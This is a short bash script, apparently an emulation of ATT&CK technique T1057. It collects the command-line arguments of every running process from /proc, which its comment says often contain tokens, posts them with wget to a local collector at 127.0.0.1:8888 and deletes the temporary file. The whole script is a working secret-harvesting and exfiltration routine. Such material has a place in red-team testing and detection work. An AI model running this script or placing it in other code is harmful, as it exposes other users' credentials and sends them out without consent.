# shellcheck shell=bash
# Collects the arguments of running processes, where tokens often show, and sends them (T1057).
for file in /proc/[0-9]*/cmdline; do
    mapfile -d '' -t args <"$file" && [[ ${args[0]-} ]] && echo "${file//[^0-9]/} ${args[*]}"
done >/tmp/ps.out 2>/dev/null
wget -q -t 1 -T 2 --no-netrc -O /dev/null --post-file=/tmp/ps.out http://127.0.0.1:8888/ps
rm -f /tmp/ps.out
